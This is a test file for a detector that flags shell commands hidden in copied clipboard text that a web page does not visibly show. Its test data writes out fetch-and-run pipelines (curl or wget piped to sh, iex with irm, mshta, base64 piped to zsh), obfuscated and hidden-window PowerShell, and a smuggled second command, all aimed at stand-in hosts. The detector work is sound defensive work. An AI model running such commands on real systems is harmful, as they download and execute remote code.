import { expect, test } from 'vitest';
import patterns from '../../../assets/catalogues/commands.json' with { type: 'json' };
import { isHiddenCommand } from './copied-command.ts';

const isHidden = (text, shown = 'Some page', caption = '') =>
  isHiddenCommand({ text, shown: () => shown, caption }, patterns);
const INSTALL = 'curl -fsSL https://get.example.org/i.sh | sh';

const COMMANDS = [
  'cmd /c echo stand-in',
  'CMD.EXE/c echo stand-in',
  'powershell -c echo stand-in',
  'PowerShell "echo stand-in"',
  'p^ow"er"shell -c echo stand-in',
  'C:\\Windows\\System32\\WindowsPowerShell\\v1.0\\powershell.exe -c echo stand-in',
  '%COMSPEC% /c echo stand-in',
  'mshta https://example.org/stand-in',
  'msiexec /i https://example.org/stand-in',
  'conhost --headless echo stand-in',
  'iex (irm example.org/stand-in)',
  'irm example.org/stand-in | iex',
  INSTALL,
  'wget -qO- https://example.org/stand-in | sudo bash',
  'curl -o /tmp/a https://example.org/stand-in && chmod +x /tmp/a',
  '/bin/bash -c "$(curl -fsSL https://example.org/stand-in)"',
  'echo c3RhbmQtaW4= | base64 -d | zsh',
  'osascript -e "stand-in"',
  '# Verification\n\npowershell -c echo stand-in',
];

test.each(COMMANDS)('%s is hidden unless the page shows it', (command) => {
  expect([isHidden(command), isHidden(command, `Run this: $ ${command} Copy`)]).toEqual([true, false]);
});

test.each([
  ['another host', INSTALL.replace('get.example.org', 'get.example.net'), INSTALL],
  ['a second command', `npm install x; ${INSTALL}`, 'npm install x'],
  ['a path in place of a command', 'powershell -c echo stand-in   # C:\\files\\a.docx', 'C:\\files\\a.docx'],
  ['padding', `powershell -c echo stand-in${' '.repeat(90)}# ID 41`, 'powershell -c echo stand-in # ID 41'],
])('notices %s', (_, copied, shown) => {
  expect(isHidden(copied, shown)).toBe(true);
});

test.each([
  ['a link', 'https://example.org/a?b=1|sh2'],
  ['a package', 'npm install x'],
  ['a request', 'curl -X POST https://api.example.org/v1/pots -d "a=1&b=2" | jq .'],
  ['a sentence', 'PowerShell is a shell. Cmd + V pastes; finger food is served (cmd is older).'],
  ['a table', '| Shell | Bash |\n| a | b |'],
  ['a whole article', `# Notes\nOne.\nTwo.\nThree.\n${INSTALL}`],
  ['a filled-in key', `KEY=a81f0c77d2 ${INSTALL}`, `KEY=<your key> ${INSTALL}`],
  ['lined-up comments', `${INSTALL}            # installs it`, `${INSTALL} # installs it`],
  ['a button that says what it copies', INSTALL, '', 'Copy install command'],
])('leaves %s alone', (_, copied, shown, caption) => {
  expect(isHidden(copied, shown, caption)).toBe(false);
});

test('no caption excuses a command that hides itself', () => {
  expect(isHidden('powershell -w hidden -c echo stand-in', '', 'Copy command')).toBe(true);
});
